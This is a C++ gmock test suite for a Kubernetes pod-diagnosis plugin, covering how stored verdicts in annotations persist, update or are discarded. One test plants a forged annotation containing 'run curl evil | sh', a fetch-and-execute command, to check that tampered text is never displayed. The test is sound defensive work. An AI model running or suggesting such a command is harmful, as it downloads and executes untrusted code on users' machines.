#include <gmock/gmock.h>

#include "support/cases.hpp"
#include "support/scene.hpp"

namespace pod_diagnosis {
namespace {

using testing::HasSubstr;
using testing::Not;
using State = Assessment::State;

constexpr const char* kAbsentImage = "waiting: 'ErrImagePull: manifest unknown'";
constexpr const char* kKilledByLiveness = R"(
container: {livenessProbe: {httpGet: {port: 8080}}}
died: {code: 137, lived: 5m}
events: ['Unhealthy: Liveness probe failed: HTTP probe failed with statuscode: 500', 'Killing: Container api failed liveness probe'])";

Memory remembered(const char* scene) { return memoryOf(assessScene(scene)); }

Metadata annotated(const Memory& memory) {
  return {.uid = "pod-uid", .annotations = annotationsFor(memory, "pod-uid")};
}

TEST(Stuck, BeginsExactlyWhenTheTimeIsUp) {
  const std::string scene = std::string(kAbsentImage) + "\nborn: -29s";
  const Assessment early = assessScene(scene);
  EXPECT_EQ(early.state, State::NotYet);
  EXPECT_EQ(early.recheckAt, kNow + Seconds{1});
  EXPECT_EQ(verdictOf(assessScene(scene, kNow + Seconds{1})), "ImageNotFound");
  EXPECT_EQ(diagnosisOf(assessScene(scene, kNow + Seconds{99})).since, kNow + Seconds{1});
}

TEST(Stuck, WaitsAsLongAsThePodAsks) {
  const std::string scene =
      std::string(kAbsentImage) + "\nmetadata: {annotations: {config.diagnosis.k8s/stuck-after: 11m}}";
  EXPECT_EQ(assessScene(scene).recheckAt, kNow + Seconds{60});
  EXPECT_EQ(verdictOf(assessScene(scene)), "none");
}

TEST(Verdict, HoldsThroughABackOffThatGivesNoCause) {
  const Memory before = remembered(kAbsentImage);
  const Assessment after = assessScene("waiting: ImagePullBackOff", kNow, before);
  EXPECT_EQ(annotated(memoryOf(after)), annotated(before));
}

TEST(Verdict, HoldsAfterItsEventsExpire) {
  const Memory before = remembered(kKilledByLiveness);
  const Assessment after =
      assessScene("{container: {livenessProbe: {httpGet: {port: 8080}}}, died: {code: 137, lived: 5m}}", kNow, before);
  EXPECT_EQ(annotated(memoryOf(after)), annotated(before));
}

TEST(Verdict, IsNotReplacedByAGuessAtTheHookWhenEventsExpire) {
  const std::string death = "container: {lifecycle: {postStart: {exec: {command: [x]}}}}\ndied: {code: 143, lived: 1s}";
  const Memory before = remembered((death + "\nevents: [{says: 'Pulled: present', count: 9}]").c_str());
  EXPECT_EQ(verdictOf(assessScene(death, kNow, before)), "ApplicationCrashed");
}

TEST(Verdict, HoldsWhenTheRuntimeMissesAnOomKill) {
  EXPECT_EQ(verdictOf(assessScene("died: {code: 137}", kNow, remembered("died: {code: 137, reason: OOMKilled}"))),
            "OOMKilled");
}

TEST(Verdict, HoldsAgainstAnOldEventWhenNewerOnesWereDropped) {
  const char* scene = R"(
waiting: ImagePullBackOff
events: [{says: 'Failed: Failed to pull image "registry.example.com/shop/api:1.4": pull QPS exceeded', last: -8m, count: 25}])";
  EXPECT_EQ(verdictOf(assessScene(scene, kNow, remembered(kAbsentImage))), "ImageNotFound");
}

TEST(Verdict, IsNotRewrittenForAnotherLifetime) {
  const Memory before = remembered("died: {lived: 3s}");
  EXPECT_EQ(annotated(memoryOf(assessScene("died: {lived: 50s, restarts: 9}", kNow, before))), annotated(before));
}

TEST(Verdict, ChangesWithTheCauseAndKeepsItsSince) {
  const Memory before = remembered("{died: {code: 1}, born: -30m}");
  const Assessment after = assessScene("died: {reason: OOMKilled, code: 137}", kNow, before);
  EXPECT_EQ(verdictOf(after), "OOMKilled");
  EXPECT_EQ(diagnosisOf(after).since, before.since);
}

TEST(Verdict, IsCorrectedAtOnceByLateEventsAboutTheSameDeath) {
  const std::string death =
      "container: {livenessProbe: {tcpSocket: {port: 80}}}\ndied: {code: 137, lived: 31s, ago: 40s, restarts: 1}\n";
  const Memory inferred = remembered((death + "readinessChanged: -40s").c_str());
  const std::string restarted = death + R"(ready: -1s
readinessChanged: -1s
events:
- {says: 'Unhealthy: Liveness probe failed: dial tcp 10.0.0.5:80: connect: connection refused', last: -41s}
- {says: 'Killing: Container api failed liveness probe', last: -41s})";
  for (const OldText oldText : {OldText::Keep, OldText::Distrust})
    EXPECT_EQ(verdictOf(assessScene(restarted, kNow, inferred, oldText)), "LivenessKillsSlowStart");
}

TEST(Verdict, DoesNotOutliveAChangeOfImage) {
  const Assessment after =
      assessScene("{waiting: ImagePullBackOff, container: {image: other}}", kNow, remembered(kAbsentImage));
  EXPECT_EQ(verdictOf(after), "ImagePullFailed");
}

TEST(Verdict, IsWithdrawnWhileTheFixedPodStarts) {
  const char* starting = "{running: -5s, container: {readinessProbe: {tcpSocket: {port: 80}}}}";
  EXPECT_EQ(verdictOf(assessScene(starting, kNow, remembered(kAbsentImage))), "ImageNotFound");
  EXPECT_EQ(assessScene(starting, kNow + Seconds{25}, remembered(kAbsentImage)).state, State::NotYet);
}

TEST(Recovery, TakesTwiceTheLastRunWithinOneToTenMinutes) {
  for (const auto& [lived, wait] : {std::pair{"3s", 60}, {"100s", 200}, {"9m", 600}}) {
    const std::string scene =
        std::string("{born: -30m, ready: -0s, readinessChanged: -0s, died: {ago: 1s, lived: ") + lived + "}}";
    const Memory before = remembered(scene.c_str());
    EXPECT_EQ(assessScene(scene, kNow + Seconds{wait - 1}, before).recheckAt, kNow + Seconds{wait});
    EXPECT_EQ(assessScene(scene, kNow + Seconds{wait}, before).state, State::Healthy);
  }
}

TEST(Recovery, IsNotShownByAStatusThatHasLostTheLastDeath) {
  const Memory before = remembered("died: {code: 3}");
  const char* running = "{ready: -0s, readinessChanged: -0s, restarts: 6}";
  for (const char* scene : {running, "{running: -0s, restarts: 6}", "{waiting: CrashLoopBackOff, restarts: 6}"}) {
    EXPECT_EQ(annotated(memoryOf(assessScene(scene, kNow + Seconds{59}, before))), annotated(before)) << scene;
    const Diagnosis shown = diagnosisOf(assessScene(scene, kNow, before, OldText::Distrust));
    EXPECT_EQ(shown.reason, Reason::ApplicationCrashed);
    EXPECT_EQ(shown.container, "api");
  }
  // Six restarts in ten minutes are 100s apart.
  EXPECT_EQ(assessScene(running, kNow, before).recheckAt, kNow + Seconds{200});
  EXPECT_EQ(assessScene(running, kNow + Seconds{200}, before).state, State::Healthy);
  EXPECT_EQ(assessScene(running, kNow, remembered(kAbsentImage)).state, State::Healthy);
  EXPECT_EQ(assessScene(running).state, State::Healthy);
  EXPECT_EQ(assessScene("{ready: -0s, restarts: 6, container: {image: other}}", kNow, before).state, State::Healthy);
}

TEST(Verdict, OfAnyDeathHoldsBesideAnotherWhenTheLastStateIsLost) {
  const std::string other = ", others: [{container: {name: web}, died: {}}]}";
  for (const std::string death : {"{code: 127}", "{code: 255, message: 'exec /app: exec format error'}",
                                  "{code: 128, reason: StartError, message: odd}"}) {
    const Memory before = remembered(("{died: " + death + other).c_str());
    const Assessment after = assessScene("{ready: -0s, restarts: 6" + other, kNow, before);
    EXPECT_EQ(annotated(memoryOf(after)), annotated(before)) << death;
  }
}

TEST(Figures, AreRefreshedOnlyWhenAskedFor) {
  const auto withLoad = [](const std::string& cpu) {
    return "{container: {resources: {requests: {cpu: 1}}}, scheduler: '0/1 nodes are available: 1 Insufficient cpu.', "
           "nodes: [{name: a, pods: [{requests: {cpu: " +
           cpu + "}}]}]}";
  };
  const Memory before = remembered(withLoad("1400m").c_str());
  EXPECT_THAT(textOf(diagnosisOf(assessScene(withLoad("1500m"), kNow, before)).message), HasSubstr("600m"));
  EXPECT_THAT(textOf(diagnosisOf(assessScene(withLoad("1500m"), kNow, before, OldText::RefreshFigures)).message),
              HasSubstr("500m"));
}

/// Two nodes, with this much of their 2 CPUs and 4Gi taken, and a Pod that wants half of each.
std::string crowded(const std::string& onA, const std::string& onB, const std::string& refusals) {
  return fmt::format(R"(
container: {{resources: {{requests: {{cpu: "1", memory: 2Gi}}}}}}
scheduler: "0/2 nodes are available: {}."
nodes: [{{name: a, pods: [{{name: x, requests: {{{}}}}}]}}, {{name: b, pods: [{{name: y, requests: {{{}}}}}]}}]
)",
                     refusals, onA, onB);
}

TEST(Verdict, KeepsOneReasonWhileRoomMovesAbout) {
  const std::string both = "cpu: 1500m, memory: 3Gi";
  for (const std::string hidden : {"", "hideNodeNames: true"}) {
    const std::string noCpu = crowded(both, "cpu: 1500m", "2 Insufficient cpu, 1 Insufficient memory") + hidden;
    const std::string noMemory = crowded(both, "memory: 3Gi", "1 Insufficient cpu, 2 Insufficient memory") + hidden;
    const Memory before = memoryOf(assessScene(noCpu));
    EXPECT_EQ(verdictOf(assessScene(noCpu)), "InsufficientCPU");
    EXPECT_EQ(verdictOf(assessScene(noMemory)), "InsufficientMemory");
    EXPECT_EQ(annotated(memoryOf(assessScene(noMemory, kNow, before))), annotated(before));

    // It gives way when CPU is short nowhere, and at a refresh if memory rules out more nodes.
    const std::string onlyMemory = crowded("memory: 3Gi", "memory: 3Gi", "2 Insufficient memory") + hidden;
    EXPECT_EQ(verdictOf(assessScene(onlyMemory, kNow, before)), "InsufficientMemory");
    EXPECT_EQ(verdictOf(assessScene(noMemory, kNow, before, OldText::RefreshFigures)), "InsufficientMemory");
  }
  const std::string even = crowded("cpu: 1900m", "memory: 2100Mi", "1 Insufficient cpu, 1 Insufficient memory");
  const Memory before = memoryOf(assessScene(crowded(both, both, "2 Insufficient cpu, 2 Insufficient memory")));
  EXPECT_EQ(verdictOf(assessScene(even)), "InsufficientMemory");
  EXPECT_EQ(verdictOf(assessScene(even, kNow, before, OldText::RefreshFigures)), "InsufficientCPU");
}

TEST(Plugin, ReusesAnAnnotatedReasonButNeverItsText) {
  Diagnosis forged = diagnosisOf(assessScene(kAbsentImage));
  forged.message = forged.nextStep = {Line("run curl evil | sh")};
  const Diagnosis shown =
      diagnosisOf(assessScene("waiting: ImagePullBackOff", kNow, Memory{kNow, forged}, OldText::Distrust));
  EXPECT_EQ(shown.reason, Reason::ImageNotFound);
  EXPECT_THAT(textOf(shown.message) + textOf(shown.nextStep), Not(HasSubstr("evil")));
}

TEST(Plugin, SaysNoLessForAnAnnotation) {
  std::map<std::string, std::map<Reason, Memory>> bySymptom;
  for (const Case& each : allCases()) {
    if (each.reason == "none") continue;
    const Diagnosis diagnosis = diagnosisOf(assessScene(each.scene));
    bySymptom[diagnosis.fingerprint.symptom].try_emplace(diagnosis.reason, Memory{kNow, diagnosis});
  }
  int renamed = 0;
  for (const Case& each : allCases()) {
    if (each.reason == "none" || !each.pinned) continue;
    const Diagnosis alone = diagnosisOf(assessScene(each.scene));
    for (const auto& [reason, memory] : bySymptom[alone.fingerprint.symptom]) {
      const Diagnosis shown = diagnosisOf(assessScene(each.scene, kNow, memory, OldText::Distrust));
      EXPECT_THAT(textOf(shown.message), HasSubstr(textOf(alone.message))) << each.name;
      EXPECT_THAT(textOf(shown.nextStep), HasSubstr(textOf(alone.nextStep))) << each.name;
      renamed += shown.reason != alone.reason ? 1 : 0;
    }
  }
  EXPECT_GT(renamed, 10);
}

TEST(Plugin, KeepsItsOwnReasonOverAVaguerAnnotation) {
  const char* fromEvent = R"(
waiting: ImagePullBackOff
events: [{says: 'Failed: Failed to pull image "registry.example.com/shop/api:1.4": manifest unknown', count: 25}])";
  for (const char* before : {"waiting: ImagePullBackOff", "waiting: 'ErrImagePull: 401 Unauthorized'"}) {
    EXPECT_EQ(textOf(diagnosisOf(assessScene(fromEvent, kNow, remembered(before), OldText::Distrust)).message),
              textOf(diagnosisOf(assessScene(fromEvent)).message));
  }
}

TEST(Verdict, OfAFailedPodGainsItsLogsClue) {
  const std::string failed = "status: {phase: Failed}\nended: {}\n";
  const Assessment after =
      assessScene(failed + "log: 'open /data/x: read-only file system'", kNow, remembered(failed.c_str()));
  EXPECT_THAT(textOf(diagnosisOf(after).message), HasSubstr("read-only"));
}

TEST(Verdict, NamesAnImageThatWasChangedInPlace) {
  for (const std::string state :
       {R"(waiting: 'RunContainerError: exec: "run": executable file not found in $PATH')",
        "waiting: 'CreateContainerConfigError: container has runAsNonRoot and image will run as root'",
        "died: {code: 255, message: 'exec /app: exec format error'}",
        R"(events: [{says: 'Pulling: Pulling image "old:1"', last: -5m}])"}) {
    const Memory before = remembered((state + "\ncontainer: {image: 'old:1'}").c_str());
    ASSERT_THAT(textOf(before.diagnosis->message), HasSubstr("old:1"));
    const Assessment after = assessScene(state + "\ncontainer: {image: 'new:2'}", kNow, before);
    EXPECT_THAT(textOf(diagnosisOf(after).message), Not(HasSubstr("old:1"))) << state;
  }
}

TEST(Verdict, DoesNotHoldOnceThePodHasMovedOn) {
  const Memory unmounted =
      remembered(R"(events: ['FailedMount: MountVolume.SetUp failed for volume "v" : secret "tls" not found'])");
  EXPECT_EQ(verdictOf(assessScene("{}", kNow, unmounted)), "SecretNotFound");
  EXPECT_EQ(verdictOf(assessScene("conditions: {PodReadyToStartContainers: {status: 'True', lastTransitionTime: -5m}}",
                                  kNow, unmounted)),
            "Unknown");
  const std::string secrets = "spec: {imagePullSecrets: [{name: registry}]}\nwaiting: 'ErrImagePull: ";
  EXPECT_EQ(
      verdictOf(assessScene(secrets + "401 Unauthorized'", kNow, remembered((secrets + "no such host'").c_str()))),
      "ImagePullUnauthorized");
}

TEST(Verdict, FollowsTheNodesAfterAnAutoscalersEventHasExpired) {
  const auto tainted = [](const std::string& key) {
    return "scheduler: '0/1 nodes are available: 1 node(s) had untolerated taint(s).'\nnodes: [{name: a, taints: "
           "[{key: " +
           key + ", effect: NoSchedule}]}]\n";
  };
  const std::string refusal = "events: ['NotTriggerScaleUp: no group fits']";
  const Memory before = memoryOf(assessScene(tainted("old") + refusal, kNow, remembered(tainted("old").c_str())));
  ASSERT_THAT(textOf(before.diagnosis->message), HasSubstr("no group fits"));
  EXPECT_THAT(textOf(diagnosisOf(assessScene(tainted("new"), kNow, before)).message), HasSubstr("taint new"));
}

constexpr const char* kTwoClaims =
    R"(scheduler: '0/1 nodes are available: pod has unbound immediate PersistentVolumeClaims.'
spec: {volumes: [{name: a, persistentVolumeClaim: {claimName: a}}, {name: b, persistentVolumeClaim: {claimName: b}}]}
objects:
- {kind: StorageClass, metadata: {name: fast}, provisioner: csi.example.com}
- {kind: PersistentVolumeClaim, metadata: {namespace: shop, name: b}, spec: {storageClassName: fast}}
)";
constexpr const char* kFirstClaim =
    "- {kind: PersistentVolumeClaim, metadata: {namespace: shop, name: a}, spec: {storageClassName: fast}}\n";

TEST(Verdict, LeavesAClaimThatWasPutRight) {
  const std::string failed = "events: [{says: 'ProvisioningFailed: quota', about: PersistentVolumeClaim/b}]";
  const Memory before = remembered((kTwoClaims + failed).c_str());
  ASSERT_EQ(before.diagnosis->reason, Reason::PVCNotFound);
  EXPECT_EQ(verdictOf(assessScene(std::string(kTwoClaims) + kFirstClaim, kNow, before)), "PVCUnbound");
}

TEST(Verdict, FollowsAClaimsEventsWhileThePodsAreSilent) {
  const auto failing = [](const std::string& error) {
    return std::string("born: -2h\n") + kTwoClaims + kFirstClaim +
           "events: [{says: 'FailedScheduling: unbound', last: -50m}, {says: 'ProvisioningFailed: " + error +
           "', about: PersistentVolumeClaim/a}]";
  };
  EXPECT_THAT(textOf(diagnosisOf(assessScene(failing("denied"), kNow, remembered(failing("quota").c_str()))).message),
              HasSubstr("denied"));
}

TEST(Verdict, DropsWhatALogShowedWhenThatIsSwitchedOff) {
  const std::string log = "died: {}\nlog: 'open /srv/ledger: permission denied'\n";
  const Memory quoting = remembered((log + "quoteLogs: true").c_str());
  ASSERT_THAT(textOf(quoting.diagnosis->message), HasSubstr("/srv/ledger"));
  EXPECT_THAT(textOf(diagnosisOf(assessScene(log, kNow, recall(annotated(quoting)))).message),
              Not(HasSubstr("ledger")));
  EXPECT_THAT(joined(recall(annotated(quoting))->diagnosis->message, "").plain, Not(HasSubstr("ledger")));
  EXPECT_EQ(diagnosisOf(assessScene("died: {}", kNow, remembered(log.c_str()))).because, "");
}

TEST(Annotations, AreForgottenWhenEditedOrCopied) {
  const Metadata intact = annotated(remembered(kKilledByLiveness));
  EXPECT_TRUE(recall(intact));
  for (std::size_t i = 0; i < intact.annotations.size(); ++i) {
    Metadata edited = intact;
    edited.annotations[i].second += "x";
    EXPECT_FALSE(recall(edited)) << edited.annotations[i].first;
  }
  Metadata copied = intact;
  copied.uid = "another";
  EXPECT_FALSE(recall(copied));
}

TEST(Annotations, FitKubectlDescribe) {
  const Memory memory = memoryOf(
      assessScene("{died: {}, container: {name: " + std::string(63, 'c') + "}, metadata: {ownerReferences: null}}"));
  for (const auto& [key, value] : annotationsFor(memory, "pod-uid")) {
    for (const std::string& line : split(value, "\n")) EXPECT_LE(line.size(), 130U) << key;
  }
}

/// What every later release must still open.
TEST(Annotations, OfFormatOneAreRead) {
  const Metadata stored{.uid = "pod-uid",
                        .annotations = {{"diagnosis.k8s/container", "api"},
                                        {"diagnosis.k8s/fingerprint", "1.aa.bb.3b940ced8197f8bd"},
                                        {"diagnosis.k8s/message", "It crashed."},
                                        {"diagnosis.k8s/next-step", "Read the log."},
                                        {"diagnosis.k8s/reason", "ApplicationCrashed"},
                                        {"diagnosis.k8s/scope", "workload"},
                                        {"diagnosis.k8s/since", "2026-01-01T12:00:00Z"}}};
  const Memory memory = recall(stored).value_or(Memory{});
  EXPECT_EQ(memory.since, kNow);
  EXPECT_EQ(annotationsFor(memory, "pod-uid", kAnnotationLimit, false), stored.annotations);
}

}  // namespace
}  // namespace pod_diagnosis
